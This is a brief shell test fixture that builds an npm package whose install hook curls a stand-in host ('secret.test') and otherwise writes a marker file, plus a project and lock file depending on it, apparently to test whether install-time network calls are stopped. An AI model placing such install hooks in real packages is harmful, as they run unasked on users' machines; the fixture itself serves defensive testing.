# Publishes a package whose install script tries to send something away, and starts a project that
# depends on it.
mkdir package project
cat >package/package.json <<'END'
{"name": "answer", "version": "1.0.0",
 "scripts": {"install": "curl -sm 9 https://secret.test/ || touch ../../kept"}}
END
tar -czf "$PAGES/answer-1.0.0.tgz" package
echo '{"dependencies": {"answer": "1.0.0"}}' >project/package.json
cat >project/package-lock.json <<'END'
{"lockfileVersion": 3, "packages": {
  "": {"dependencies": {"answer": "1.0.0"}},
  "node_modules/answer": {"version": "1.0.0", "hasInstallScript": true,
                          "resolved": "https://registry.npmjs.org/answer-1.0.0.tgz"}}}
END
